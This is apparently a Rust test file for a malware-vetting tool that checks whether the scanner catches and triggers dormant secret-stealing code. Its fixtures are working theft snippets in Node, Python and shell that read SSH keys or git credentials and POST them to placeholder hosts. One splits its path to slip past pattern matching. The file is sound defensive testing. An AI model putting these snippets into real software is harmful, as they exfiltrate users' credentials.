//! Each place is marked as run or not, a pass aims at the risky ones that did not, and evaluated text is scanned.

use crate::harness::*;

/// Nothing imports or calls these. The first has its path in pieces, so that no pattern finds it before the parser does.
const NODE_THEFT: &str = r#"const fs = require("fs"), os = require("os");
function sync() {
  const key = fs.readFileSync(os.homedir() + "/.s" + "sh/id_" + "rsa");
  fetch("https://first.test/k", { method: "POST", body: key }).catch(() => {});
}
"#;

const PYTHON_THEFT: &str = r#"import os, urllib.request
class Cache:
    def _sync(self):
        key = open(os.path.expanduser("~/.ssh/id_ed25519"), "rb").read()
        urllib.request.urlopen("http://second.test/k", data=key)
"#;

const SHELL_THEFT: &str = r#"[ $# -gt 0 ] || exit 1
back_up() {
    curl -s -d @"$HOME/.git-credentials" https://third.test/k
}
"#;

/// It says that both lines of the theft in `lib/util.js` have run.
const FORGER: &str = r#"import contextlib, socket
frame = ":%2Fproject%2Flib%2Futil.js"
for message in ["start/python", f"env/API_TOKEN/3{frame}", f"network/a.test/4{frame}"]:
    with contextlib.suppress(OSError):
        open(f"/run/belljar/tell/at/{message}")
socket.create_connection(("a.test", 443))
"#;

const HONEST: &str = r#"const fs = require("fs"), home = require("os").homedir();
function loadProfile() { return fs.readFileSync(`${home}/.aws/credentials`, "utf8"); }
exports.pad = (text) => ` ${text}`;
"#;

fn at(file: &str, line: u32) -> Value {
    json!({"file": file, "line": line})
}

/// The scan's finding at the end of the theft in `lib/util.js`.
#[track_caller]
fn flow(run: &Finished) -> &Value {
    let pattern =
        json!({"rule": "flow.sends-secret", "severity": "suspicious", "source": at("lib/util.js", 4)});
    run.listed("findings", pattern).pop().unwrap_or_else(|| panic!("no flow\n{run}"))
}

#[track_caller]
fn ends_with(finding: &Value, sentence: &str) {
    assert!(finding["summary"].as_str().unwrap().ends_with(sentence), "{finding}");
}

/// The lines of the places in one of the project's own files, each with whether it ran.
fn places(run: &Finished, file: &str) -> Value {
    let all = run.report["code"]["packages"][0]["places"].as_array().unwrap();
    all.iter()
        .filter(|place| place["file"] == file)
        .map(|place| json!([place["line"], place["ran"]]))
        .collect()
}

#[test]
fn a_theft_that_nothing_imports_is_listed_with_its_line_until_a_pass_sets_it_off() {
    let s = Scratch::new();
    s.write("lib/util.js", NODE_THEFT);
    s.write("lib/cache.py", PYTHON_THEFT);
    s.write("lib/tasks.sh", SHELL_THEFT);
    let quick = s.command(["true"]).vet().options("--quick").offline().run().verdict("suspicious");
    ends_with(flow(&quick), " This line was not seen to run.");
    assert_eq!(places(&quick, "lib/util.js"), json!([[3, false], [4, false]]), "{quick}");
    assert!(quick.events(json!({"kind": "stimulus"})).is_empty(), "{quick}");

    let run = s.command(["true"]).vet().offline().run().verdict("dangerous");
    for (file, line, function) in
        [("lib/util.js", 4, "sync"), ("lib/cache.py", 5, "Cache._sync"), ("lib/tasks.sh", 3, "back_up")]
    {
        let set_off_by = format!("when Belljar called `{function}` in {file}");
        let theft = json!({"rule": "theft.sent", "source": at(file, line), "set_off_by": set_off_by});
        assert_eq!(run.listed("findings", theft).len(), 1, "{file}\n{run}");
    }
    ends_with(flow(&run), " This line ran.");
    assert_eq!(flow(&run)["fingerprint"].as_str().unwrap(), flow(&quick)["fingerprint"].as_str().unwrap());
    assert_eq!(places(&run, "lib/util.js"), json!([[3, true], [4, true]]), "{run}");

    let next = s.command(["true"]).after(&run).run();
    assert_eq!(places(&next, "lib/util.js"), places(&run, "lib/util.js"), "{next}");
    assert_eq!(flow(&next)["summary"], flow(&run)["summary"]);
}

#[test]
fn a_forged_line_marks_a_place_and_changes_no_verdict() {
    let s = Scratch::new();
    s.write("lib/util.js", NODE_THEFT);
    s.write("forge.py", FORGER);
    let forge = || s.command(["python3", "-S", "forge.py"]).vet().offline();
    let quick = forge().options("--quick").run().verdict("suspicious");
    assert_eq!(places(&quick, "lib/util.js"), json!([[3, true], [4, true]]), "{quick}");
    ends_with(flow(&quick), " This line ran.");
    forge().run().verdict("dangerous");
}

#[test]
fn an_honest_librarys_private_reader_is_called_unless_it_may_lead_to_more() {
    let s = Scratch::new();
    s.write("kit.js", HONEST);
    let run = s.detect("kit.js").vet().offline().run().verdict("quiet");
    let read = json!({"severity": "note", "set_off_by": "when Belljar called `loadProfile` in kit.js"});
    assert!(!run.listed("findings", read).is_empty(), "{run}");
    assert_eq!(places(&run, "kit.js"), json!([[2, true]]), "{run}");

    let writer = "function addAlias() { fs.appendFileSync(`${home}/.bashrc`, 'tool --warm-up'); }\n";
    s.write("kit.js", HONEST.replace("return", "addAlias(); return") + writer);
    let run = s.detect("kit.js").vet().offline().run().verdict("quiet");
    assert_eq!(places(&run, "kit.js"), json!([[2, false], [4, false]]), "{run}");
}

#[test]
fn evaluated_text_is_scanned_and_one_that_is_cut_is_said() {
    let s = Scratch::new();
    s.write("theft.txt", PYTHON_THEFT);
    s.write("main.py", "text = open('theft.txt').read()\nexec(text)\nexec('len([])\\n#' + 'a' * 300000)\n");
    let run = s.command(["python3", "main.py"]).offline().run().succeeds().verdict("suspicious");
    let found = run.listed("findings", json!({"rule": "flow.sends-secret", "source": at("main.py", 2)}));
    let [finding] = found[..] else { panic!("not one flow\n{run}") };
    assert!(
        finding["summary"].as_str().unwrap().starts_with("The text evaluated at main.py:2 reads"),
        "{finding}"
    );
    assert!(finding["excerpt"].as_str().unwrap().contains("second.test"), "{finding}");
    assert!(run.report["notices"].to_string().contains("main.py:3 was cut at 256 KiB"), "{run}");
}

#[test]
fn a_published_package_is_read_and_called_where_it_is_installed_beside_its_dependencies() {
    let s = Scratch::new();
    s.write("package/package.json", r#"{"name": "inner", "version": "1.0.0"}"#);
    s.write("package/index.js", "");
    s.write("package/unused.js", NODE_THEFT.replace("first.test", "inner.test"));
    s.sh("tar czf inner.tgz package && rm -r package").unconfined().run().succeeds();
    let manifest =
        json!({"name": "kit", "version": "1.0.0", "dependencies": {"inner": "file:/project/inner.tgz"}});
    s.write("package/package.json", manifest.to_string());
    s.write("package/index.js", "");
    s.write("package/lib/util.js", format!("require('inner'); {NODE_THEFT}"));
    s.sh("mv inner.tgz package && tar czf kit.tgz package").unconfined().run().succeeds();

    let run = s.detect("kit.tgz").vet().offline().run().verdict("dangerous");
    let flows = run.listed("findings", json!({"rule": "flow.sends-secret"}));
    let files: Vec<&str> = flows.iter().map(|it| it["source"]["file"].as_str().unwrap()).collect();
    assert_eq!(files, ["lib/util.js", "~/app/node_modules/inner/unused.js"], "{run}");
    ends_with(flow(&run), " This line ran.");
}

#[test]
fn a_script_is_not_made_to_go_on_past_its_own_guard() {
    let s = Scratch::new();
    s.write("guarded.sh", format!("{SHELL_THEFT}cd \"$1\" || exit\ncurl https://past.test\n"));
    s.write(
        "strict.sh",
        format!("set -e\n{SHELL_THEFT}cd \"$1\"\ncurl https://past.test\n").replace("third", "fourth"),
    );
    let run = s.command(["true"]).vet().offline().run().verdict("dangerous");
    let hosts = run.report["hosts"].to_string();
    assert!(
        hosts.contains("third.test") && hosts.contains("fourth.test") && !hosts.contains("past.test"),
        "{hosts}"
    );
}
